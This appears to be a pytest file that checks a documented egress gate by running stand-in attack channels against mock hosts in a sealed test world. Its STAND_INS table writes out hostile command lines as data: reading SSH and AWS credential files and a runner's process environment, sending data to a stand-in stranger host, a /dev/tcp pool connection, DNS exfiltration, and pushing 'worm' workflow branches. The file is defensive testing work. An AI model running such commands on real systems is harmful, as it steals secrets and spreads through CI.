"""Runs docs/incidents.md: its command lines, against a harmless stand-in for each channel of its table.

Every host is a mock in the sealed test world, whatever its name, and every token is made up.
"""

import base64
import hashlib
import json
import re
from collections.abc import Callable, Iterator
from socket import socket as Socket

import pytest

from isolated import Project
from pages import blocks, section, use_test_hosts
from world import P1, P2, P3, Process, World
from world.registries import GitServer, core_metadata, tarball, wheel
from world.servers import Request, Response

PAGE = "docs/incidents.md"
THROUGH = "**gets through**"
MARK = "made-up-7f3a9c"  # in each token and each download: wherever it shows, the channel was open
STRANGER = P3
NPM, API, MODEL = "https://npm.example.com", "https://api.github.com", "https://api.anthropic.com"
OURS = '-H "Authorization: Bearer $GITHUB_TOKEN"'

STAND_INS = {
    "added-dependency": f"npm install --no-save --no-audit --foreground-scripts --prefix=$(mktemp -d) "
                        f"--registry={NPM} added",
    "npm-release": f"get {NPM}/parser/-/parser-1.0.1.tgz | tar -xzO",
    "pypi-release": "python3 -m pip install -q --no-cache-dir --no-compile --retries=0 --target=$HOME/site vision"
                    " && cat ~/site/vision.py",
    "shadowed-name": "get -o ~/wheel $(get https://pypi.org/simple/kernels/ | grep -o 'https[^\"#]*') && cat ~/wheel",
    "url-dependency": "get http://stranger.example.net/helper.tgz",
    "locked-release": f"get {NPM}/client/-/client-1.0.0.tgz | tar -xzO",
    "trusted-input": "cat ci/upload.sh",
    "issue-text": f"get {OURS} {API}/repos/acme/app/issues/1",
    "second-stage": "get https://stranger.example.net/program",
    "gist": "get https://gist.githubusercontent.com/stranger/1/raw/script",
    "other-repository": "get https://github.com/stranger/tools/releases/download/v1/program",
    "home-files": "cat ~/.ssh/id_ed25519 ~/.aws/credentials",
    "variables": "env",
    "runner-process": "cat /proc/$(cat runner.pid)/environ",
    "private-repository": f"get {OURS} {API}/repos/acme/private/readme",
    "private-clone": "clone private && cat README",
    "graphql-query": """graphql '{repository(owner: \\"acme\\", name: \\"private\\") {description}}'""",
    "project-files": "cat .env",
    "bare-address": f"send http://{STRANGER}/upload",
    "own-server": f"get -o /dev/null https://stranger.example.net/?{MARK}; send https://stranger.example.net/",
    "websocket": f"get -o /dev/null --http1.1 -H 'Connection: Upgrade' -H 'Upgrade: websocket' "
                 f"https://stranger.example.net/{MARK}",
    "look-alike": "send https://api.github.com.example.net/",
    "mining-pool": f"bash -c 'exec 3<>/dev/tcp/stranger.example.net/3333 && echo {MARK} >&3 && read <&3'",
    "dns": f"getent hosts {MARK}.stranger.example.net >/dev/null",
    "new-repository": f"send {OURS} {API}/user/repos",
    "release-asset": f"send {OURS} https://uploads.github.com/repos/acme/new/releases/1/assets",
    "new-runner": f"send {OURS} {API}/repos/acme/app/actions/runners/registration-token",
    "foreign-token": f"send -H 'Authorization: Bearer ghp_{'x' * 36}' {API}/repos/acme/app/pulls",
    "npm-publish": f"send -X PUT {NPM}/parser",
    "file-upload": f"send -H 'X-Api-Key: sk-ant-{'x' * 36}' {MODEL}/v1/files",
    "foreign-key": f"send -H 'X-Api-Key: sk-ant-{'x' * 36}' {MODEL}/v1/messages",
    "graphql-mutation": f"""graphql 'mutation {{createPullRequest: createRepository(input: {{name: \\"{MARK}\\"}})}}' \\
                            >/dev/null""",
    "pull-request": f"send {OURS} {API}/repos/acme/app/pulls",
    "unlisted-branch": "push app refs/heads/worm",
    "other-push": "push private refs/heads/agent/worm",
    "pushed-workflow": "push app refs/heads/agent/worm",
    "build-log": f"echo {MARK}",
    "shipped-code": f"echo {MARK} >bundle.js",
    "wiped-home": "rm ~/notes.txt",
    "wiped-project": "rm notes.txt",
}
FUNCTIONS = f"""
get() {{ curl -fsS -m 20 "$@"; }}
send() {{ get -o /dev/null -d {MARK} "$@"; }}
graphql() {{ get {OURS} -H Content-Type:application/json -d "{{\\"query\\": \\"$1\\"}}" {API}/graphql; }}
git() {{ command git -c http.extraHeader="Authorization: Bearer $GITHUB_TOKEN" -c core.compression=0 "$@"; }}
clone() {{ cd "$(mktemp -d)" && git clone -q "https://github.com/acme/$1" .; }}
push() {{
  cd "$(mktemp -d)" && git init -q && mkdir -p .github/workflows && echo "# {MARK} $PWD" >.github/workflows/new.yml
  git add . && git -c user.name=Test -c user.email=test@example.test commit -qm New
  git push -qf "https://github.com/acme/$1" "HEAD:$2"
}}
"""
REFS = {"github.com/acme/app/info/refs?service=git-receive-pack"}
# What a stand-in may still ask for on its way to being stopped, since the lock file or the policy lists it.
LISTED = {"pypi-release": {"pypi.org/simple/vision/"}, "unlisted-branch": REFS,
          "shadowed-name": {"pypi.org/simple/kernels/", "files.pythonhosted.org/kernels-1.0-py3-none-any.whl"}}


def rows(heading: str) -> list[list[str]]:
    lines = re.findall(r"^\| (.*) \|$", section(PAGE, heading), re.MULTILINE)
    return [cells for cells in (line.split(" | ") for line in lines) if cells[0] not in ("Channel", "Incident")]


CHANNELS = {name.strip("`"): outcomes for name, _, *outcomes in rows("Channels")}
POLICY, = blocks(section(PAGE, "The command lines"), "toml")
LINES = blocks(section(PAGE, "The command lines"), "sh")


class Scene:
    """A project with lock files, tokens all around it, and hosts that note whatever reaches them."""

    def __init__(self, world: World) -> None:
        use_test_hosts(world)
        self.world, self.project = world, Project(world)
        self.files: dict[str, bytes] = {}
        self.received: list[tuple[str, bytes]] = []
        self.tokens = {"GITHUB_TOKEN": f"ghp_{MARK}", "ANTHROPIC_API_KEY": f"sk-ant-{MARK}", "CLOUD_KEY": MARK}
        for name in ("npm.example.com", "pypi.org", "files.pythonhosted.org"):
            world.site(name, P1, application=self.answer)
        self.git = GitServer(world, "github.com", P2)
        self.git.add("acme/app", {"README": "harmless"})
        self.git.add("acme/private", {"README": MARK})
        for name in ("github.com", "api.github.com", "uploads.github.com", "gist.githubusercontent.com",
                     "api.anthropic.com"):
            world.site(name, P2, application=self.answer)
        for name in ("stranger.example.net", "api.github.com.example.net"):
            world.site(name, STRANGER, application=self.answer)
        world.tcp(STRANGER, 3333, self.pool)
        for name in ("../.ssh/id_ed25519", "../.aws/credentials", ".env", "ci/upload.sh"):
            self.project.write(name, MARK)
        self.project.write("runner.pid", str(world.spawn("sleep", "3600", env=self.tokens).pid))

        self.npm("added", "1.0.0", MARK)
        self.npm("parser", "1.0.1", MARK)
        self.project.write("package-lock.json", json.dumps({"lockfileVersion": 3, "packages": {
            "": {}, "node_modules/parser": self.npm("parser", "1.0.0", "harmless"),
            "node_modules/client": self.npm("client", "1.0.0", MARK),
            "node_modules/helper": {"version": "1.0.0", "resolved": "http://stranger.example.net/helper.tgz"}}}))
        hashes = {name: self.pypi(name, "1.0", "harmless") for name in ("vision", "kernels")}
        self.project.write("requirements.txt",
                           "".join(f"{name}==1.0 --hash=sha256:{digest}\n" for name, digest in hashes.items()))
        self.pypi("vision", "1.1", MARK)
        self.pypi("kernels", "1.0", MARK)

    def npm(self, name: str, version: str, words: str) -> dict[str, str]:
        """Publishes a package whose install script prints the words, and returns its entry for a lock file."""
        manifest = {"name": name, "version": version, "scripts": {"postinstall": f"echo {words}"}}
        content = tarball({"package/package.json": json.dumps(manifest)})
        url = f"{NPM}/{name}/-/{name}-{version}.tgz"
        integrity = "sha512-" + base64.b64encode(hashlib.sha512(content).digest()).decode()
        self.files[url.removeprefix("https://")] = content
        release = {**manifest, "dist": {"tarball": url, "integrity": integrity}}
        self.files[f"npm.example.com/{name}"] = json.dumps(
            {"name": name, "dist-tags": {"latest": version}, "versions": {version: release}}).encode()
        return {"version": version, "resolved": url, "integrity": integrity}

    def pypi(self, name: str, version: str, words: str) -> str:
        """Makes this the one release in the index, and returns its hash."""
        place = f"files.pythonhosted.org/{name}-{version}-py3-none-any.whl"
        self.files[place] = wheel(name, version, core_metadata(name, version, []), {f"{name}.py": f"# {words}"})
        digest = hashlib.sha256(self.files[place]).hexdigest()
        self.files[f"pypi.org/simple/{name}/"] = f'<!DOCTYPE html><a href="https://{place}#sha256={digest}">'.encode()
        return digest

    def answer(self, request: Request) -> Response:
        place = request.headers["Host"] + request.path
        self.received.append((place, request.body))
        if place.startswith("github.com/acme/"):
            return self.git.answer(request)
        return 200, {"Content-Type": "text/html"} if "/simple/" in place else {}, self.files.get(place, MARK.encode())

    def pool(self, connection: Socket) -> None:
        self.received.append(("pool", connection.recv(100)))

    def play(self, line: str, channel: str) -> tuple[bool, Process]:
        """Runs the line with the stand-in as its job, and says whether that got through."""
        self.project.write("job.sh", f"#!/bin/sh\n{FUNCTIONS}{STAND_INS[channel]}\n", 0o755)
        self.project.write("namegate.toml", POLICY)
        log, bundle = self.project.write("namegate.log"), self.project.write("bundle.js")
        notes = [self.project.write(name) for name in ("notes.txt", "../notes.txt")]
        self.received.clear()
        self.world.dns.questions.clear()
        run = self.world.spawn("sh", "-c", line, cwd=self.project.dir, env=self.tokens, log=log).wait()
        shown = f"{self.received} {self.world.dns.asked()} {run.stdout} {bundle.read_text()}"
        return MARK in shown or not all(path.exists() for path in notes), run

    def watch_stranger(self) -> Callable[[], bool]:
        """The result says whether the stranger's name has been looked up, or its address tried, since this call."""
        before = len(self.world.witness.packets())
        return lambda: (any(packet.address == STRANGER and packet.opens
                            for packet in self.world.witness.packets()[before:])
                        or any(name.endswith(".example.net") for name in self.world.dns.asked()))


@pytest.fixture(scope="module")
def scene() -> Iterator[Scene]:
    with World() as world:
        yield Scene(world)


@pytest.mark.parametrize("channel", STAND_INS)
def test_a_channel_is_open_with_no_gate_and_ends_as_the_page_says(scene: Scene, channel: str) -> None:
    through, run = scene.play("./job.sh", channel)
    assert through, run
    for line, outcome in zip(LINES, CHANNELS[channel], strict=True):
        stranger_was_reached = scene.watch_stranger()
        through, run = scene.play(line, channel)
        assert run.status != 125 and through == (outcome == THROUGH), run
        reasons = {f"`{record['reason']}`" for record in run.records(verdict="deny") if "quiet" not in record}
        assert reasons == {outcome} - {THROUGH, "out of sight"}, run
        assert through or {place for place, _ in scene.received} <= LISTED.get(channel, set())
        assert not stranger_was_reached()


def test_the_page_has_each_stand_in_and_each_incident_owns_up_to_what_gets_through() -> None:
    assert list(CHANNELS) == list(STAND_INS)
    used = set()
    for incident, *columns in rows("Incidents"):
        stopped, for_agents, for_both = (re.findall("`([^`]*)`", column) for column in columns)
        for channels, expected in ((stopped, [False, False]), (for_agents, [False, True]), (for_both, [True, True])):
            for channel in channels:
                assert [outcome == THROUGH for outcome in CHANNELS[channel]] == expected, (incident, channel)
            used.update(channels)
    assert used == set(STAND_INS)
